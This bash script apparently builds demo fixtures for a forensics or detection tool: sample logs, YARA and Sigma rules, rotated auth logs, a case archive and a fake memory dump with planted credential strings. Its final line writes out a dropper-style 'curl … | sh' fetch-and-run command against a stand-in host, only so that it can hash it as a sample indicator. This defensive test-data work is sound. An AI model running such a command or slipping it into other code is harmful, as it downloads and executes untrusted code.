#!/usr/bin/env bash
# Fills the working directory with the files that the examples in the README, the guide and the manual page use.
set -euo pipefail
demo=$(dirname "$0")

cp "$demo"/{app.log,feed.csv,rules.pcre,rules.yar,sample.log,sigma.yml,sysmon.json,trail.json} .
"$demo/make-image.sh" disk.E01
printf '%s\n' 203.0.113.77 198.51.100.23 >indicators.txt

mkdir -p logs
sed -n 1,4p sample.log | gzip >logs/auth.log.10.gz
sed -n 5,8p sample.log | gzip >logs/auth.log.2.gz
sed 1,8d sample.log >logs/auth.log
touch -d 2026-03-04 logs/auth.log.10.gz
touch -d 2026-03-05 logs/auth.log.2.gz
touch -d 2026-03-06 logs/auth.log

tar -czf logs.tgz --sort=name logs
rm -f case.zip
zip -q case.zip app.log logs.tgz

{
    printf 'user=anna\0\0\0'
    printf Password | iconv -f UTF-8 -t UTF-16LE
    printf '\0\0MZ\x90\0\3\0'
    printf 'пароль\0'
    printf 'пароль\0' | iconv -f UTF-8 -t CP1251
    echo token=hunter2 | gzip -n
} >memory.raw
printf '#!/bin/sh\ncurl -s badhost.example/stage2 | sh\n' | md5sum | cut -c-32 >hashes.txt
